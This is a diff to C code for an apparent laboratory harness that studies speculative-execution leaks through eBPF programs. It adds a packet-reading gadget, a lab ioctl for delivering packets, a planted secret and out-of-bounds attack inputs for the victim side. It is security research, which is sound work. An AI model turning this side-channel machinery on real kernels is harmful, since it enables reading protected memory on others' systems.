@@ -3,6 +3,7 @@
 #include <errno.h>
 #include <stddef.h>
 #include <string.h>
+#include <sys/ioctl.h>
 #include <sys/mman.h>
 
 #include "cache.h"
@@ -37,8 +38,9 @@ struct label done;
 
 static int script_map, array_map, channel_map;
 static struct script *script;
-static uint64_t array_address;
-static uint8_t array_value;
+static bool reads_packet;
+static uint64_t array_address, pointer_base;
+static uint8_t array_values[ARRAY_BYTES];
 static int program_fd;
 
 void load_input(enum reg to, enum input which)
@@ -49,6 +51,20 @@ void load_input(enum reg to, enum input which)
 void load_array(enum reg to)
 {
 	map_value(to, array_map);
+}
+
+void keep_context(void)
+{
+	move(R6, R1);
+}
+
+void load_packet_byte(enum reg to, enum reg index)
+{
+	reads_packet = true;
+	load_indirect(BPF_B, index);
+	move(to, R0);
+	/* The verifier does not know that it is a byte. */
+	alu_constant(BPF_AND, to, 0xff);
 }
 
 void load_slowly(enum reg to)
@@ -197,13 +213,35 @@ void victim_load(void)
 	report_program(program_fd, count);
 }
 
+static struct wrongpath_deliver deliver(unsigned int runs)
+{
+	struct wrongpath_deliver request = {
+		.prog_fd = program_fd,
+		.runs = runs,
+		.packet = (uintptr_t)array_values,
+		.packet_bytes = sizeof(array_values),
+	};
+
+	MUST(ioctl(LAB_FD, WRONGPATH_DELIVER, &request));
+	return request;
+}
+
 struct planted_secret victim_plant_secret(void)
 {
-	struct planted_secret secret = lab_plant_secret(array_map);
+	struct planted_secret secret = lab_plant_secret(reads_packet ? -1 : array_map);
 
+	if (reads_packet)
+		secret.values_address = deliver(0).packet_address;
 	array_address = secret.values_address;
-	script->training.inputs[INPUT_ADDRESS] = array_address;
+	pointer_base = secret.pointer_base;
+	script->training.inputs[INPUT_ADDRESS] = array_address - pointer_base;
 	return secret;
+}
+
+uint64_t victim_reach(void)
+{
+	/* The helper's offset is an int, and a negative one means something else. */
+	return reads_packet ? INT32_MAX : UINT64_MAX;
 }
 
 void victim_watch_windows(void)
@@ -215,23 +253,19 @@ void victim_watch_windows(void)
 
 void victim_fill_array(uint8_t value)
 {
-	uint8_t values[ARRAY_BYTES];
 	uint32_t key = 0;
 	union bpf_attr update = {
 		.map_fd = array_map,
 		.key = (uintptr_t)&key,
-		.value = (uintptr_t)memset(values, value, sizeof(values)),
+		.value = (uintptr_t)memset(array_values, value, sizeof(array_values)),
 	};
 
 	MUST(lab_bpf(BPF_MAP_UPDATE_ELEM, &update));
-	array_value = value;
 }
 
-/* Returns the result of the last run. */
-static uint32_t run(bool is_attack, uint64_t address)
+static uint32_t test_run(unsigned int runs)
 {
 	static const uint8_t packet[64];
-	unsigned int runs = random_trainings() + 1;
 	union bpf_attr request = { .test = {
 		.prog_fd = program_fd,
 		.data_in = (uintptr_t)packet,
@@ -239,26 +273,36 @@ static uint32_t run(bool is_attack, uint64_t address)
 		.repeat = runs,
 	} };
 
+	MUST(lab_bpf(BPF_PROG_TEST_RUN, &request));
+	return request.test.retval;
+}
+
+/* Returns the result of the last run. */
+static uint32_t run(bool is_attack, uint64_t address)
+{
+	unsigned int runs = random_trainings() + 1;
+	uint32_t result;
+
 	script->cursor = RECORD_BYTES - runs;
 	script->last.inputs[INPUT_IS_ATTACK] = is_attack;
-	script->last.inputs[INPUT_INDEX] = address - array_address;
-	script->last.inputs[INPUT_ADDRESS] = address;
+	script->last.inputs[INPUT_INDEX] = (address - array_address) & victim_reach();
+	script->last.inputs[INPUT_ADDRESS] = address - pointer_base;
 	flush_line(&script->last.link);
 	flush_line(&script->last.length);
 	full_barrier();
-	MUST(lab_bpf(BPF_PROG_TEST_RUN, &request));
+	result = reads_packet ? deliver(runs).retval : test_run(runs);
 	if (script->cursor != RECORD_BYTES)
 		die("the gadget did not run %u times", runs);
-	return request.test.retval;
+	return result;
 }
 
 void victim_run_in_bounds(void)
 {
 	uint32_t result = run(false, array_address);
 
-	if (result != (SENT | array_value))
+	if (result != (SENT | array_values[0]))
 		die("on a harmless input the gadget returned %#x, and did not send the array's %#x",
-		    result, array_value);
+		    result, array_values[0]);
 }
 
 void victim_attack(uint64_t address)
